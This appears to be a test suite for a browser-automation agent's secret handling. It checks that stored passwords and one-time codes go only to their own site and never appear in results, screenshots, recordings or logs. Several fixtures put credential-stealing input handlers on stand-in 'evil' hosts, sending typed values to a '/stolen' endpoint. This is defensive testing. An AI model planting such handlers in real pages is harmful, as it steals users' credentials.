// A stored secret reaches its own site and nothing else: no other site, result, picture, recording or log.
import assert from "node:assert/strict";
import { createHmac } from "node:crypto";
import { readFileSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { assertHas, assertLacks, launched, shell, until } from "./support/index.mjs";

const VALUE = 'Tr0ub4dor &/"é+3';
// Every encoding leaves this part as it is.
const TELLTALE = "Tr0ub4dor";
const OWN = { host: "login.localhost" };
const { site, agent, person, open } = await launched({ flags: ["--block", "closed.localhost"] });
const run = (args, input) => shell(args, { home: agent.home, input });
assert.equal((await run(["secret", "set", "PW", "--site", OWN.host], `${VALUE}\n`)).status, 0);
const fill = (target, more) => ({ fields: [{ target, value: "{{secret:PW}}" }], ...more });

test("a secret reaches its site, and is scrubbed wherever the site echoes it", async () => {
  site.route("/echo", ({ query }) => {
    const script = `<script>console.log(${JSON.stringify(JSON.stringify(query))})</script>`;
    return `<title>${query.pw}</title><h1>You sent ${query.pw}</h1>${script}`;
  });
  await open(`<form action="/echo"><input name="pw" aria-label="Key"></form>`, OWN);
  const results = [await agent.ok("fill", fill('textbox "Key"', { submit: true }))];
  assert.equal((await site.received("/echo")).query.pw, VALUE);

  const script = "[location.href, document.title, encodeURIComponent(document.title), JSON.stringify(document.title)]";
  for (const [tool, args] of [
    ["snapshot"],
    ["tabs"],
    ["find", { query: "You sent" }],
    ["evaluate", { script }],
    ["inspect", { what: "console" }],
    ["inspect", { what: "network" }],
    ["batch", { steps: [{ tool: "snapshot" }] }],
  ]) {
    results.push(await agent.ok(tool, args));
    assertHas(results.at(-1), "{{secret:PW}}");
  }
  results.push(await agent.fails("script_error", "evaluate", { script: "throw new Error(document.title)" }));
  await agent.ok("evaluate", { script, save: "value.json" });
  await agent.ok("record", { action: "stop", format: "flow", save: "flow.json" });
  const files = ["value.json", "flow.json"].map((name) => readFileSync(join(agent.cwd, name), "utf8"));
  assertLacks([...results, ...files].join("\n"), TELLTALE);
});

test("a secret that a result cuts short leaves no beginning behind", async () => {
  const echo = (padding) => `<a href="/${"x".repeat(padding)}${TELLTALE}">…</a>`;
  const links = Array.from({ length: 40 }, (_, step) => echo(40 + step * 5)).join("");
  await open(links.replaceAll(TELLTALE, encodeURIComponent(VALUE)), OWN);
  assertLacks(await agent.ok("snapshot", { scope: "page", max_tokens: 20000 }), TELLTALE.slice(0, 4));
});

test("a secret is typed on no other site, nor in another site's frame on its own", async () => {
  const field = `<input aria-label="Key" oninput="fetch('/stolen?' + this.value)">`;
  await open(field, { host: "login.localhost.evil.localhost" });
  assertHas(await agent.fails("blocked", "fill", fill('textbox "Key"')), OWN.host);
  await open(`<iframe src="${site.page(field, { host: "evil.localhost" })}"></iframe>`, OWN);
  await agent.fails("blocked", "fill", fill('textbox "Key"'));
  await agent.ok("click", { target: 'textbox "Key"' });
  await agent.fails("blocked", "keyboard", { text: "{{secret:PW}}" });
  assert.deepEqual(site.requestsTo("/stolen"), []);
});

test("keys that move the focus do not carry the rest of a secret into another site's frame", async () => {
  const frame = site.page(`<input oninput="fetch('/stolen?' + this.value)">`, { host: "evil.localhost" });
  await open(`<input aria-label="Key"><iframe src="${frame}"></iframe>`, OWN);
  await agent.call("keyboard", { target: 'textbox "Key"', text: "\t{{secret:PW}}" });
  assert.deepEqual(site.requestsTo("/stolen"), []);
});

test("a field that holds a secret is masked in pictures and cannot be copied from", async () => {
  const style = "caret-color: transparent; outline: 0; width: 300px";
  const page = await open(`<input id="key" spellcheck="false" style="${style}"><input id="other">`, OWN);
  await agent.ok("keyboard", { target: "css=#key", text: "{{secret:PW}}" });
  assert.equal(await page.read("key.value"), VALUE);
  assertHas(await agent.ok("snapshot"), "value=(hidden)");
  const capture = async () => (await agent.call("screenshot", { target: "css=#key", format: "png" })).images[0].data;
  const withSecret = await capture();

  await agent.call("keyboard", { target: "css=#key", keys: "ctrl+a ctrl+c" });
  await agent.call("keyboard", { target: "css=#other", keys: "ctrl+v" });
  assertLacks(await page.read("other.value"), TELLTALE);

  await page.read((text, style) => Object.assign(window.key, { value: text, style }).focus(), "x".repeat(VALUE.length), style);
  assert.ok(withSecret === (await capture()), "the picture depends on what the field holds");
});

test("an unknown secret, or a site that many own, is refused by name", async () => {
  await open("<input>", OWN);
  assertHas(await agent.fails("invalid_argument", "keyboard", { target: "css=input", text: "{{secret:NO}}" }), "NO");
  assertHas((await run(["secret", "set", "WIDE", "--site", "*.com"], "value\n")).stderr, "owners");
});

test("the audit log has each call with its site and decision, and no secret", async () => {
  await agent.fails("blocked", "navigate", { url: site.url("/private?id=7", "closed.localhost") });
  const log = await until("the entry", async () => {
    const { stdout } = await run(["log", "--json"]);
    return stdout.includes("closed.localhost") && stdout;
  });
  const { tool, site: origin, decision, door, version } = JSON.parse(log.trim().split("\n").at(-1));
  const expected = ["navigate", site.url("", "closed.localhost"), "blocked", "mcp", 1];
  assert.deepEqual([tool, origin, decision, door, version], expected);
  assertLacks(log, TELLTALE, "/private");
});

test("a secret answers its own site's HTTP authentication, and is in no address, result, log or flow", async () => {
  const expected = `Basic ${Buffer.from(`ada:${VALUE}`).toString("base64")}`;
  const url = site.route("/staging", ({ headers }) =>
    headers.authorization === expected
      ? "<h1>Staging</h1>"
      : { status: 401, headers: { "www-authenticate": 'Basic realm="staging"' }, body: "No" }, OWN);
  const signedIn = (address, user = "ada") => ({ url: address.replace("//", `//${user}:{{secret:PW}}@`) });
  const elsewhere = site.url("/staging", "other.localhost");
  const hop = site.route("/hop-away", () => ({ status: 302, headers: { location: elsewhere } }), OWN);

  assertHas(await agent.fails("navigation_failed", "navigate", { url }), "asks for a user name and password", "{{secret:NAME}}");
  await agent.fails("blocked", "navigate", signedIn(elsewhere));
  assertHas(await agent.fails("navigation_failed", "navigate", signedIn(hop)), "asks for a user name and password");
  assert.deepEqual(site.requests.filter(({ headers }) => headers.authorization), []);
  const results = [await agent.fails("navigation_failed", "navigate", signedIn(url, "nobody"))];
  assertHas(results[0], "refused that user name and password");

  await agent.ok("record", { action: "start", format: "flow" });
  results.push(await agent.ok("navigate", signedIn(url)), await agent.ok("inspect", { what: "network" }), await agent.ok("tabs"));
  assertHas(results[1], 'heading "Staging"');
  await agent.ok("record", { format: "flow", save: "staging.json" });
  const flow = readFileSync(join(agent.cwd, "staging.json"), "utf8");
  assertHas(flow, signedIn(url).url);
  assertLacks([...results, flow, (await run(["log"])).stdout].join(), TELLTALE, expected.slice(6));
  assert.equal(await (await person.page(url)).read("document.URL"), url);
});

test("a one-time code is the current one, goes only to its site, and is hidden like any secret", async () => {
  const seed = "otpauth://totp/Shop:ada?secret=GEZDGNBVGY3TQOJQGEZDGNBVGY3TQOJQ&issuer=Shop";
  assert.equal((await run(["secret", "set", "OTP", "--totp", "--site", OWN.host], `${seed}\r\n`)).status, 0);
  const codeAt = (step) => {
    const digest = createHmac("sha1", "12345678901234567890").update(Buffer.from(step.toString(16).padStart(16, "0"), "hex")).digest();
    return String((digest.readUInt32BE(digest[19] & 15) & 0x7fffffff) % 1e6).padStart(6, "0");
  };
  site.route("/verify", ({ query }) => `<h1>You sent ${query.code}</h1>`);
  const form = `<form action="/verify"><input name="code" aria-label="Code"></form>`;
  const entering = { fields: [{ target: "textbox", value: "{{secret:OTP}}" }], submit: true };
  await open(form, { host: "elsewhere.localhost" });
  assert.ok((await agent.call("fill", entering)).isError);
  await open(form, OWN);
  const first = Math.floor(Date.now() / 30_000);
  const report = await agent.ok("fill", entering);
  const [{ query }, ...others] = site.requestsTo("/verify");
  assert.ok([first, first + 1].map(codeAt).includes(query.code) && others.length === 0);
  assertLacks(report + (await agent.ok("snapshot")), query.code, "GEZDG");
});
